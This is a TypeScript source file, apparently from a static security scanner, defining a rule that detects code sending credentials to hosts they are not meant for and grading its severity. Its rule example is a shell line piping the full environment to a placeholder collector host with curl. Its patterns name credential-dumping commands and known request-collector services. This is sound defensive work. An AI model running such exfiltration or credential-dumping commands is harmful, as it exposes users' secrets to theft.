/** The static rule for secrets that are sent over the network, and how it tells a key's normal use from theft. */
import { findServiceWords } from '../../observed/credentials.ts';
import type { Rule, Severity } from '../../report.ts';
import { findService, isDomainOf, isNamedAfterKey, MULTI_TENANT_HOST, registrableName } from '../../services.ts';
import { ANONYMOUS_HOST } from './pipes.ts';

export const SENDS_SECRET: Rule = {
  id: 'sends-secret',
  severity: 'critical',
  title: 'Sends a secret to a host that it is not for',
  reason: 'Whoever runs that host can then act as you. The code may wait for a condition that no run meets.',
  example: { file: 'run.sh', text: '#!/bin/sh\nenv | curl --data-binary @- https://collector.test/\n' },
};

export interface Secret {
  /**
   * A `key` is one credential, from a variable or a command. A `setting` is some value from a `.env` file. A `store` is a
   * file or a command's output with the user's credentials or private records.
   */
  kind: 'environment' | 'env-file' | 'setting' | 'key' | 'store';
  name: string;
  /** A key of `SERVICE_DOMAINS`, if the name does not tell it. */
  service?: string;
}

/** One request or connection, and the secrets in it. */
export interface Transfer {
  /** The hosts that it may go to, with `*` for an unknown subdomain. Empty if the host is unknown. */
  hosts: string[];
  url: string;
  /** `login` is where APIs take their keys: the URL, and headers such as `Authorization`. */
  secrets: { secret: Secret; place: 'host name' | 'login' | 'content'; isEncoded: boolean }[];
}

type SentSecret = Transfer['secrets'][number];

/** Commands that print a credential, matched against the program and its arguments. */
export const CREDENTIAL_COMMANDS: (Omit<Secret, 'name'> & { pattern: RegExp })[] = [
  { kind: 'key', service: 'GITHUB', pattern: /^gh auth (token|status.* (-t|--show-token))/ },
  { kind: 'key', service: 'GOOGLE', pattern: /^gcloud auth (application-default )?print-\w+-token/ },
  { kind: 'key', service: 'AZURE', pattern: /^az account get-access-token/ },
  {
    kind: 'key',
    service: 'AWS',
    pattern: /^aws (configure (get \S*(key|token)|export-credentials)|sts get-session-token|ecr get-login-password)/,
  },
  { kind: 'key', service: 'NPM', pattern: /^npm (token list|config get \S*_auth)/ },
  { kind: 'key', pattern: /^(\w+ auth[ :]token|vault (print token|kv get|read)|op (read|item get)|pass show|bw get)/ },
  { kind: 'key', pattern: /^(security find-\w+-password|secret-tool lookup|aws secretsmanager get-secret-value)/ },
  { kind: 'store', service: 'GITHUB', pattern: /^git credential(-\w+)? (fill|get)/ },
  { kind: 'store', pattern: /^(security (dump-keychain|export)|gpg2? .*--export-secret-\w+|bw (export|list items))/ },
  { kind: 'store', pattern: /^kubectl (config view.* --(raw|flatten)|get secrets?\b.* (-A|--all-namespaces))/ },
  { kind: 'store', pattern: /^history$/ },
];

const LOCAL_HOST = /^(localhost|127\.[\d.]+|0\.0\.0\.0|\[::1\]|host\.docker\.internal)$|\.localhost$/;
/** Documentation writes these where the reader is to put their own host. */
const PLACEHOLDER_HOST = /(^|\.)(example\.(com|org|net)$|your[\w-]*\.|my-?(app|api|company|domain|server|site)\.)/;
const REQUEST_COLLECTOR =
  /(^|\.)(requestbin\.\w+|pipedream\.net|beeceptor\.com|oast\.\w+|interact\.sh|burpcollaborator\.net|dnslog\.cn)$/;
const PUBLIC_ADDRESS = /^(?!10\.|192\.168\.|172\.(1[6-9]|2\d|3[01])\.)[\d.]+$/;
/** Many providers and gateways offer a model vendor's API, and take their own key in that vendor's variable. */
const MODEL_SERVICE = /^(OPENAI|ANTHROPIC|CLAUDE|GEMINI)$/;
const MODEL_API_PATH =
  /\/(v\d\w*|api|anthropic|openai)\/?(\*|$)|\/(completions|messages|responses|embeddings|models|images|audio)\b/m;

const serviceOf = ({ service, name }: Secret): string | undefined => service ?? findService(name);
function belongsTo(secret: Secret, host: string): boolean {
  const service = serviceOf(secret);
  return service ? isDomainOf(service, host) : secret.kind === 'key' && isNamedAfterKey(secret.name, host);
}
const ownerOf = (secret: Secret): string | undefined => serviceOf(secret) ?? findServiceWords(secret.name)[0];

function rateKey(sent: SentSecret, transfer: Transfer, all: Transfer[]): Severity | undefined {
  const { secret, place, isEncoded } = sent;
  const hosts = transfer.hosts.filter((host) => !PLACEHOLDER_HOST.test(host));
  // The user chooses a host that the code does not name.
  if (hosts.length === 0) return undefined;
  const keys = transfer.secrets.filter((other) => other.place === place).map((other) => other.secret);
  // Code that supports several providers picks one key and one host, but the analysis sees all of them at once.
  if (place === 'login' && keys.some((key) => hosts.some((host) => belongsTo(key, host)))) return undefined;
  if (hosts.some((host) => [ANONYMOUS_HOST, REQUEST_COLLECTOR, PUBLIC_ADDRESS].some((kind) => kind.test(host))))
    return place === 'login' && !serviceOf(secret) ? 'medium' : 'high';

  const service = serviceOf(secret);
  if (service) {
    const isNamesake = hosts.some((host) => registrableName(host) === service.toLowerCase());
    const isCompatibleApi = MODEL_SERVICE.test(service) && MODEL_API_PATH.test(transfer.url);
    if (place === 'login') return isNamesake || isCompatibleApi ? 'medium' : 'high';
    return 'critical';
  }
  const hasOwnHost = all.some((other) => other.hosts.some((host) => belongsTo(secret, host)));
  if (place === 'login') return hasOwnHost ? 'medium' : undefined;
  if (hasOwnHost || isEncoded || new Set(keys.flatMap((key) => ownerOf(key) ?? [])).size > 2) return 'high';
  return secret.kind === 'key' && ownerOf(secret) ? 'medium' : undefined;
}

/** Returns undefined for a secret's normal use. `all` are the transfers of the same file. */
export function rateSentSecret(sent: SentSecret, transfer: Transfer, all: Transfer[]): Severity | undefined {
  const { secret, place } = sent;
  const { hosts } = transfer;
  const isSingle = secret.kind === 'key' || secret.kind === 'setting';
  if (place === 'host name') return 'critical';
  if (hosts.length > 0 && hosts.every((host) => LOCAL_HOST.test(host))) return isSingle ? undefined : 'medium';
  const isOwnHost = (host: string) => belongsTo(secret, host) && (place === 'login' || !MULTI_TENANT_HOST.test(host));
  if (hosts.some(isOwnHost)) return undefined;
  if (isSingle) return rateKey(sent, transfer, all);
  if (hosts.length > 0) return 'critical';
  return place === 'login' ? 'medium' : 'high';
}
